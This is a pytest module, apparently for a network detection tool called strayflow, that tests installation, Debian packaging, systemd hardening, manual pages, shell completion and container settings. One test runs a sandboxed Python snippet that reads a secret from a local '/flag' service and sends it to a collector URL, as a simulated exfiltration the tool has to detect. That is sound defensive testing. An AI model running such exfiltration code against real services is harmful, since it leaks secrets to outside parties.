"""`make install` and `make deb`, into scratch folders. tests/vm runs the service itself."""

import os
import re
import shlex
import shutil
import subprocess
import tempfile
from pathlib import Path

import pytest

from support.daemon import Daemon
from support.product import BINARY, ROOT, Product, environment
from support.samples import SECRET, attack_capture

pytestmark = [pytest.mark.plain, pytest.mark.slow]

CONTAINER = ROOT / "deploy/container"
UNIT = "lib/systemd/system/strayflow.service"
CONFIG = "etc/strayflow/strayflow.yml"


def call(*command, code=0, **keywords):
    done = subprocess.run(
        list(map(str, command)), env=environment(), capture_output=True, text=True, **keywords
    )
    assert done.returncode == code, done.stdout + done.stderr
    return done.stdout + done.stderr


def make(scratch, *arguments, code=0):
    """With the binary under test as it is, and a build folder of the test's own."""
    built = scratch / "build"
    if not built.exists():
        built.mkdir()
        (built / "strayflow").symlink_to(BINARY)
    return call("make", "-s", "-C", ROOT, f"B={built}", "-o", built / "strayflow", *arguments,
                code=code)  # fmt: skip


def files(folder):
    return sorted(str(path.relative_to(folder)) for path in folder.rglob("*") if path.is_file())


@pytest.fixture(scope="module")
def prefix():
    with tempfile.TemporaryDirectory(prefix="strayflow-test-") as name:
        os.chmod(name, 0o755)
        make(Path(name), "install", f"PREFIX={name}/prefix")
        yield Path(name, "prefix")


@pytest.fixture
def installed(prefix, scratch):
    return Product(prefix / "bin/strayflow", scratch)


def unit_capabilities(prefix):
    lines = re.findall(r"^CapabilityBoundingSet=(.*)", (prefix / UNIT).read_text(), re.M)
    return re.findall(r"CAP_(\w+)", " ".join(lines))


def assert_finds_the_attack(product):
    alerts = product.replay(attack_capture().save(product.scratch / "attack.pcapng"))
    for tag in ("internal", "metadata", "exfiltration"):
        assert alerts.alerts(f"strayflow.{tag}")


def test_it_runs_outside_the_checkout(installed):
    assert_finds_the_attack(installed)


def test_the_manual_is_installed_with_its_folders(prefix):
    def names(folder):
        return {path.relative_to(folder) for path in folder.rglob("*")}

    assert names(prefix / "share/doc/strayflow/docs") == names(ROOT / "docs")


def test_the_units_capabilities_are_enough(prefix, installed, sandbox, start_http, keep):
    bounds = ",".join("+" + name.lower() for name in unit_capabilities(prefix))
    setpriv = f"setpriv --no-new-privs --bounding-set -all,{bounds}"
    confined = installed.write("confined", f'#!/bin/sh\nexec {setpriv} {installed.binary} "$@"')
    confined.chmod(0o755)
    (state := installed.scratch / "state").mkdir(0o700)  # as tmpfiles.d makes it
    shutil.chown(state, "nobody")
    service, collector = start_http({"/flag": SECRET}), start_http()
    daemon = keep(Daemon(Product(confined, installed.scratch), "--user=nobody", sandbox=sandbox))
    daemon.wait_until_ready()
    source = f"""
        from urllib.request import urlopen
        urlopen("{collector.url}/c?data=" + urlopen("{service.url}/flag").read().hex())
    """
    agent = sandbox.python(source, name="smolagent")
    found = daemon.stop().alerts("strayflow.exfiltration")
    assert set(found.values("process.pid", "strayflow.attribution")) == {(agent.pid, "ebpf")}
    assert "warning" not in daemon.stderr


def test_the_unit_is_valid_and_hardened(prefix):
    assert call("systemd-analyze", "verify", "--man=no", prefix / UNIT) == ""
    report = call("systemd-analyze", "security", "--offline=true", prefix / UNIT)
    assert float(re.search(r"exposure level for \S+: ([\d.]+)", report)[1]) < 4


def test_the_configuration_and_each_of_its_examples_load(prefix, installed):
    assert "warning:" not in installed.run("rules", "check", "-c", prefix / CONFIG).stderr
    text, examples = re.subn(
        r"^( *)#(?=[a-z-]|  )", r"\1", (prefix / CONFIG).read_text(), flags=re.M
    )
    assert examples > 10
    (installed.scratch / "rules.d").mkdir()
    installed.run("rules", "check", "-c", installed.write("all.yml", text))


def test_each_command_has_a_page_with_all_of_its_options(prefix, installed):
    listed = installed.run("--help").stdout.partition("Commands:\n")[2].partition("\n\n")[0]
    commands = [re.split("  +", line)[1].split() for line in listed.splitlines()]
    assert ["rules", "check"] in commands
    for words in commands:
        page = prefix / f"share/man/man1/strayflow-{'-'.join(words)}.1"
        shown = call("groff", "-man", "-ww", "-Tascii", "-P-cbou", "-rLL=999n", page)
        options = installed.run(*words, "--help").stdout.partition("Options:\n")[2]
        assert "warning:" not in shown
        assert " ".join(options.split()) in " ".join(shown.split())


@pytest.mark.parametrize(
    ("line", "offered"),
    [
        ("strayflow rul", ["rules"]),
        ("strayflow rules ch", ["check"]),
        ("strayflow run --events --state-", ["--state-dir"]),
        ("strayflow replay --state-", []),
        ("strayflow run --attribution ", ["auto", "ebpf", "procfs"]),
        ("strayflow replay --fail-on = cr", ["critical"]),
        ("strayflow replay -c a", ["a b.yml"]),
        ("strayflow replay a", ["a b.yml"]),
    ],
)
def test_bash_completes(prefix, scratch, line, offered):
    (scratch / "a b.yml").touch()
    script = f"""
        . {prefix}/share/bash-completion/completions/strayflow
        COMP_WORDS=({shlex.join(line.split(" "))}) COMP_CWORD={line.count(" ")}
        _strayflow; for word in "${{COMPREPLY[@]}}"; do echo "$word"; done
    """
    assert call("bash", "-c", script, cwd=scratch).splitlines() == offered


def test_zsh_completes(prefix, scratch):
    script = f"""
        zmodload zsh/zpty; zpty z zsh -f -i
        zpty -w z 'fpath=({prefix}/share/zsh/site-functions $fpath)'
        zpty -w z 'autoload compinit; compinit -uD'
        zpty -w z 'strayflow() {{ print -r "got:$*:" }}'
        zpty -w z $'strayflow rules ch\\t--any-p\\t; strayflow run --attrib\\tpr\\t; exit'
        zpty -r z
    """
    said = call("zsh", "-f", "-c", script, cwd=scratch, timeout=60)
    assert "got:rules check --any-product:" in said
    assert "got:run --attribution=procfs:" in said


def test_edits_survive_and_all_else_is_removed(scratch):
    stage = scratch / "a stage"
    make(scratch, "install", f"DESTDIR={stage}")
    assert "usr/local/bin/strayflow" in files(stage)
    assert str(stage) not in (stage / "usr/local" / UNIT).read_text()
    (stage / CONFIG).write_text("min_level: high\n")
    (withdrawn := stage / "usr/local/share/strayflow/rules/detections/old.yml").touch()
    make(scratch, "install", f"DESTDIR={stage}")
    assert not withdrawn.exists()
    assert "Keeping" in make(scratch, "uninstall", f"DESTDIR={stage}")
    assert files(stage) == [CONFIG]
    assert (stage / CONFIG).read_text() == "min_level: high\n"


def test_a_prefix_that_a_unit_cannot_hold_is_refused(scratch):
    assert "absolute paths" in make(scratch, "uninstall", f"PREFIX={scratch}/a b", code=2)


def test_the_package(scratch):
    maintainer = ("DEBFULLNAME=A Test", "DEBEMAIL=test@packages.example.org")
    quickly = ("DEB_BUILD_OPTIONS=noautodbgsym", "DPKG_DEB_COMPRESSOR_LEVEL=0")
    make(scratch, "deb-only", *quickly, *maintainer)
    (package,) = (scratch / "build/deb").glob("strayflow_*.deb")
    call("dpkg-deb", "--raw-extract", package, scratch / "root")
    assert_finds_the_attack(Product(scratch / "root/usr/bin/strayflow", scratch))
    conffiles = (scratch / "root/DEBIAN/conffiles").read_text().split()
    assert conffiles == ["/etc/logrotate.d/strayflow", f"/{CONFIG}"]
    assert "Depends: libcurl4 " in (scratch / "root/DEBIAN/control").read_text()  # it is not linked
    if "asan" not in BINARY.parts:  # nobody ships that build
        call("lintian", "--fail-on", "error", package)


@pytest.mark.parametrize(("name", "more"), [("compose", set()), ("daemonset", {"CHOWN"})])
def test_containers_get_the_units_capabilities(prefix, name, more):
    listed = re.search(r"add: \[(.*?)\]", (CONTAINER / f"{name}.yaml").read_text(), re.S)[1]
    assert set(re.findall(r"\w+", listed)) == set(unit_capabilities(prefix)) | more


def test_the_compose_files_feed(installed, start_redis):
    redis = start_redis()
    url = re.search("--output=(.*)", (CONTAINER / "compose.yaml").read_text())[1]
    url = url.replace("/run/redis/redis.sock", str(redis.socket))
    capture = attack_capture().save(installed.scratch / "attack.pcapng")
    installed.run("replay", f"--output={url}", capture)
    assert redis.command("XLEN", "strayflow:alerts") == len(installed.replay(capture)) > 0
